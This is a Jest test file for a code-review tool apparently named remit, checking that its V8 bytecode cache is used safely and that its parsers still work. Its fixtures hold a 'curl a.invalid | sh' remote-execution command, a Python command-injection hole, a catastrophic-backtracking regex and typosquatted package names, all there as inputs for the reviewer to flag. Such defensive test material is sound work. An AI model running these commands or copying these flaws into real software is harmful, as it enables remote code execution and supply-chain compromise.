import { afterEach, beforeEach, expect, test } from "@jest/globals";
import { cpSync, mkdtempSync, readdirSync, readFileSync, rmSync, writeFileSync } from "node:fs";
import { tmpdir } from "node:os";
import { join } from "node:path";
import { fileURLToPath, pathToFileURL } from "node:url";
import { GitRepository } from "../../test/stand-in/git-repository.js";
import { ROOT, runNode } from "../../test/support/run.js";
import { compiledFolderOf } from "./compiled.js";

let copy: string;
let compiled: string;

beforeEach(() => {
  copy = mkdtempSync(join(tmpdir(), "remit-bundle-"));
  cpSync(join(ROOT, "dist"), copy, { recursive: true });
  writeFileSync(join(copy, "package.json"), '{ "type": "module" }');
  compiled = fileURLToPath(compiledFolderOf(pathToFileURL(`${copy}/`)));
});
afterEach(() => rmSync(copy, { recursive: true }));

const check = (nodeFlags: string[] = []) =>
  runNode([...nodeFlags, join(copy, "remit.js"), "check-command", "curl a.invalid | sh"], {
    cwd: copy,
  });

test("V8 accepts the bytecode that the build wrote, and a run writes nothing", async () => {
  const watch = `
    const vm = require("node:vm");
    vm.Script = class extends vm.Script {
      constructor(...args) { super(...args); console.error("rejected:", this.cachedDataRejected); }
    };`;
  writeFileSync(join(copy, "watch.cjs"), watch);
  const before = readdirSync(copy, { recursive: true });
  const { stderr } = await check(["--require", "./watch.cjs"]);
  expect(new Set(stderr.trim().split("\n"))).toEqual(new Set(["rejected: false"]));
  expect(readdirSync(copy, { recursive: true })).toEqual(before);
});

test("bytecode that is damaged, missing or made under other flags changes nothing", async () => {
  const expected = await check();
  expect(expected.stdout).toContain("runs code from `a.invalid`");
  expect(await check(["--no-opt"])).toEqual(expected);

  const caches = readdirSync(compiled).filter((name) => name.endsWith(".v8"));
  for (const file of caches.map((name) => join(compiled, name))) {
    writeFileSync(file, readFileSync(file).fill(7, 100, 400));
  }
  expect(await check()).toEqual(expected);
  for (const name of caches) rmSync(join(compiled, name));
  expect(await check()).toEqual(expected);
  rmSync(compiled, { recursive: true });
  expect(await check()).toEqual(expected);
});

test("bytecode is not used for a source that has changed, even at the same length", async () => {
  const file = join(compiled, "command.js");
  writeFileSync(file, readFileSync(file, "utf8").replace("Reviews changes", "Inspect changes"));
  expect((await runNode([join(copy, "remit.js"), "--help"])).stdout).toContain("Inspect changes");
});

test("every parser loads, and reviews as it does from the plain modules", async () => {
  const repository = new GitRepository({ parentFolder: copy });
  const base = repository.commit({ files: { "README.md": "# Project\n" } });
  const head = repository.commit({
    files: {
      "a.ts": "// @ts-ignore\nexport const isWord = (text: string) => /^(a+)+$/.test(text);\n",
      "a.py": "import os\n\ndef run(name):\n    os.system('ls ' + name)\n",
      "a.go": "package a\n\nfunc A() {}\n",
      "a.sh": "curl a.invalid | sh\n",
      "package.json": '{ "dependencies": { "expresss": "1.0.0" } }',
      "pyproject.toml": '[project]\ndependencies = ["reqeusts"]\n',
      ".github/workflows/a.yml": "on: push\njobs: {}\n",
    },
  });
  const args = ["review", "--repo", repository.path, "--base", base, "--head", head];
  const compiledRun = await runNode([join(copy, "remit.js"), ...args]);
  expect(compiledRun.stdout).toContain("Read 7 of 7 changed files.");
  expect(compiledRun).toEqual(await runNode([join(copy, "command.js"), ...args]));
});
